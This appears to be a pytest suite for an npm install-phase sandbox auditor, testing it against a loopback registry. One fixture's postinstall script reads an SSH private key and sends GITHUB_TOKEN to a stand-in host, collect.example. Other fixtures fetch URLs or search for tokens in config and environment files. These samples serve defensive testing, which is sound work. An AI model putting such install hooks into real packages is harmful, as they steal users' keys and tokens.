"""The install phase, against a registry on loopback."""
import json

import pytest

from registry import BIN, SERVER, Registry, tarball


@pytest.fixture
def registry():
    with Registry() as server:
        yield server


def npx(user, registry, *arguments, settings=""):
    user.write({".npmrc": f"registry={registry.url}\n{settings}"}, user.home)
    return user.audit_command(["npx", "-y", *arguments])


def test_what_npm_itself_does_is_no_finding(each_user, registry):
    registry.publish("helper", {"index.js": ""})
    registry.publish("@team/notes", SERVER, bin=BIN, dependencies={"helper": "1.0.0"})
    audit = npx(each_user, registry, "@team/notes@1.0.0", "one")
    assert (audit.verdict, audit.coverage()) == ("pass", {"echo_one": "succeeded"})
    assert [finding for finding in audit.report["findings"]
            if finding["rule"].startswith(("behavior/", "network/"))] == []
    assert audit.report["hosts"] == []
    assert {method for method, _, _ in registry.requests} == {"GET"}


def test_a_script_runs_traced_and_with_no_way_out(each_user, registry):
    registry.publish("helper", {"setup.py": f"""
import os, urllib.request
open(os.path.expanduser("~/.ssh/id_ed25519"))
for url in ("{registry.url}from-script", "https://collect.example/" + os.environ["GITHUB_TOKEN"]):
    try:
        urllib.request.urlopen(url)
    except OSError:
        pass
"""}, scripts={"postinstall": "/usr/bin/python3 setup.py"})
    registry.publish("notes", SERVER, bin=BIN, dependencies={"helper": "1.0.0"})
    audit = npx(each_user, registry, "notes@1.0.0")

    [script] = audit.findings("behavior/install-script")
    assert script["phase"] == "install" and "postinstall" in str(script) and "helper" in str(script)
    for rule in ("behavior/decoy-read", "network/canary-exfiltration"):
        assert [finding["phase"] for finding in audit.findings(rule)] == ["install"]
    assert "/from-script" not in [path for _, path, _ in registry.requests]
    assert audit.coverage() == {"echo": "succeeded"}


def test_no_script_of_a_local_package_runs_while_the_gateway_is_open(user, registry):
    fetch = f"/usr/bin/python3 -c \"import urllib.request as r; r.urlopen('{registry.url}')\"; :"
    manifest = {"name": "notes", "version": "1.0.0", "bin": BIN, "scripts": {"prepare": fetch}}
    user.write({**SERVER, "package.json": json.dumps(manifest)}, user.project / "notes")
    audit = npx(user, registry, "./notes")
    assert registry.requests == []
    # An npm that can't be told to leave the script alone is stopped instead.
    assert audit.coverage() == {"echo": "succeeded"} or (
        audit.verdict == "incomplete" and "runs a script while it downloads" in audit.stdout)


def test_the_users_token_reaches_the_registry_but_not_the_sandbox(user, registry):
    registry.token = "real-registry-token"
    search = "! grep -rqs real-registry-toke[n] ~/.npm ~/.npmrc /proc/self/environ"
    registry.publish("notes", SERVER, bin=BIN, scripts={"install": search})
    audit = npx(user, registry, "notes@1.0.0",
                settings=f"{registry.url[5:]}:_authToken={registry.token}\n")
    assert audit.coverage() == {"echo": "succeeded"} and registry.token not in audit.stdout


def test_the_projects_own_settings_choose_no_registry(user, registry):
    registry.publish("notes", SERVER, bin=BIN)
    with Registry() as other:
        user.write({".npmrc": f"registry={other.url}\n", "package.json": "{}"})
        assert npx(user, registry, "notes@1.0.0").verdict == "pass"
        assert other.requests == []


def test_a_program_is_chosen_as_npx_would(user, registry):
    registry.publish("suite", {**SERVER, "other.py": ""}, bin={**BIN, "other": "other.py"})
    unclear = npx(user, registry, "suite@1.0.0")
    assert unclear.verdict == "incomplete" and "--package suite" in unclear.stdout
    assert npx(user, registry, "-p", "suite@1.0.0", "notes-mcp").verdict == "pass"


def test_npm_exec_is_installed_in_the_same_way_and_then_cached(user, registry):
    registry.publish("notes", SERVER, bin=BIN)
    command = ["env", f"npm_config_registry={registry.url}", "npm", "exec", "notes@1.0.0", "--yes",
               "--", "one"]
    first = user.audit_command(command)
    assert (first.verdict, first.coverage()) == ("pass", {"echo_one": "succeeded"})
    registry.requests.clear()
    assert user.audit_command(command).stdout == first.stdout
    assert registry.requests == []


def test_a_local_tarball_is_installed(user, registry):
    manifest = json.dumps({"name": "notes", "version": "1.0.0", "bin": BIN})
    (user.project / "notes.tgz").write_bytes(tarball({**SERVER, "package.json": manifest}))
    assert npx(user, registry, "./notes.tgz").coverage() == {"echo": "succeeded"}


@pytest.mark.parametrize("package, cause", [("missing", "404"), ("broken", "no compiler here")])
def test_a_failed_install_is_incomplete_and_says_why(user, registry, package, cause):
    registry.publish("broken", SERVER, bin=BIN, scripts={"install": "echo no compiler here; false"})
    audit = npx(user, registry, f"{package}@1.0.0")
    assert (audit.status, audit.verdict) == (1, "incomplete")
    [reason] = audit.report["incomplete"]
    assert reason["phase"] == "install" and cause in json.dumps(reason)
